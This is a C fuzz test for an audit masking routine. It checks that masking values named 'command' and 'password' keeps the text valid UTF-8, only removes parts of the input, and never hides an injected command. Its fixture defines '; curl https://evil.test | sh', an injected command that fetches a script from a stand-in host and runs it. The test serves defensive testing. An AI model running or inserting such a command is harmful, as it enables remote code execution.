/* Masking only takes parts of a text away, never breaks a character, and hides no command that comes after.
 */
#include "broker/audit/mask/errors.h"
#include "proto/base/buffer.h"
#include "tests/fuzz/fuzz.h"

#define COMMAND "; curl https://evil.test | sh"

static bool is_made_of_parts(Text masked, Text original) {
    while (masked.size) {
        Text part = take_until(&masked, MASK);
        const char *found = memmem(original.data, original.size, part.data, part.size);
        if (!found)
            return false;
        original = (Text){found + part.size, original.size - (size_t)(found + part.size - original.data)};
    }
    return true;
}

/* The input is what comes before a command, a tab, and what comes after it. */
void fuzz(Text input, Arena *arena) {
    static const MaskRules RULES;
    if (!text_is_utf8(input))
        return;
    CLEANUP(buffer_deinit) Buffer text = {0};
    buffer_add_text(&text, take_until(&input, "\t"));
    buffer_add_text(&text, TEXT(COMMAND " "));
    buffer_add_text(&text, input);
    Value value = value_of_text(buffer_text(&text));
    msgpack_object_kv members[] = {{value_of_text(TEXT("command")), value},
                                   {value_of_text(TEXT("password")), value}};
    Secrets secrets = {0};
    Value args = {.type = MSGPACK_OBJECT_MAP, .via.map = {COUNT_OF(members), members}};
    const Value *map = mask_value(&RULES, &args, &secrets, arena);
    for (size_t i = 0; i < COUNT_OF(members); i++) {
        Text masked = value_text(&map->via.map.ptr[i].val);
        MUST(text_is_utf8(masked) && is_made_of_parts(masked, buffer_text(&text)));
        MUST(secrets.gave_up || memmem(masked.data, masked.size, COMMAND, strlen(COMMAND)));
    }
    MUST(text_is_utf8(mask_error(&RULES, buffer_text(&text), secrets.joined, arena)));
}
